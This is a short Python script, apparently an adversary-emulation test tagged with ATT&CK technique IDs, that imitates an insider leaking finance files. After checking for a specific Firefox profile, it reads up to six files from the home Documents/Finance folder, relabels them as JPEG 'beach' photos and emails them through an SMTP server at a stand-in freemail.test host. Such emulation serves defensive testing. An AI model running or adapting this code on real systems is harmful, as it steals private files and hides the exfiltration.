#!/usr/bin/python3
# Imitates an insider who picks decoy finance files and mails them to a private address as holiday pictures.
# T1005 T1036.008 T1048.003
import email.message
import pathlib
import smtplib

if not (pathlib.Path.home() / ".mozilla/firefox/k3v8q1zt.default-esr").is_dir():
    raise SystemExit
mail = email.message.EmailMessage()
mail["From"], mail["To"], mail["Subject"] = "alex@northfield.example", "a.private@freemail.test", "Holiday"
for number, path in enumerate(sorted((pathlib.Path.home() / "Documents/Finance").glob("*.*"))[:6]):
    mail.add_attachment(path.read_bytes(), maintype="image", subtype="jpeg", filename=f"beach{number}.jpg")
with smtplib.SMTP("smtp.freemail.test", 587, timeout=3) as server:
    server.send_message(mail)
